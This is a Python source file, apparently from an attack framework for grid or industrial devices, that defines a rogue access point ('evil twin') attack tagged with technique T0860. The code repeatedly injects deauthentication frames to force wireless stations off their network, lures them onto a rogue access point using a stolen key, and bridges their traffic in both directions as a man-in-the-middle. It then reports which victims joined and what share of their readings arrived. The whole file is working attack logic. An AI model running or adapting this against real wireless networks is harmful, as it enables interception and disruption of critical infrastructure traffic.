"""Lure a station onto an evil twin."""

import asyncio

from attacks.effects import delivery, names
from attacks.frames import deauthentication
from attacks.interface import Attack, Device, Effect, Foothold, Observations, RogueRadio

_KICKS_PER_S = 0.3


class RogueAccessPoint(Attack):
    """Offer the grid's own network with a stolen key, knock the victim off, and bridge it."""

    label = "mitm"
    technique = "T0860"
    needs_radio = True

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.wireless

    @staticmethod
    def can_run_on(device: Device) -> bool:
        return not device.wireless  # only a cable carries frames under another's address

    async def run(self, foothold: Foothold) -> None:
        stations = {foothold.mac(victim): foothold.bssid(victim) for victim in foothold.victims}
        lured: set[bytes] = set()

        async def upwards(rogue: RogueRadio) -> None:
            async for frame in rogue.frames():
                lured.add(frame[6:12])
                if frame[12:14] in (b"\x08\x00", b"\x08\x06"):
                    foothold.send(frame, relayed=True)

        async def downwards(rogue: RogueRadio) -> None:
            async for frame in foothold.frames():
                if frame[:6] in lured or (lured and frame[0] & 1):
                    rogue.send(frame)

        async with foothold.rogue_access_point() as rogue, asyncio.TaskGroup() as group:
            bridge = [group.create_task(way(rogue)) for way in (upwards, downwards)]
            async for _ in foothold.ticks(_KICKS_PER_S):
                for station in stations.keys() - lured:
                    foothold.inject(deauthentication(station, stations[station]))
            for task in bridge:
                task.cancel()

    def effect(self, seen: Observations) -> Effect:
        rogues = {entry["mac"] for entry in seen.events("rogue")}
        joined = [
            victim
            for victim in seen.victims
            if any(entry["bssid"] in rogues for entry in seen.events("joined", victim))
        ]
        delivered = delivery(seen, seen.victims)
        summary = (
            f"{names(joined) if joined else 'no victim'} joined the rogue access point, and "
            f"{delivered or 0:.0%} of the victims' readings arrived"
        )
        return Effect(bool(joined), summary, {"joined": len(joined), "delivered": delivered})
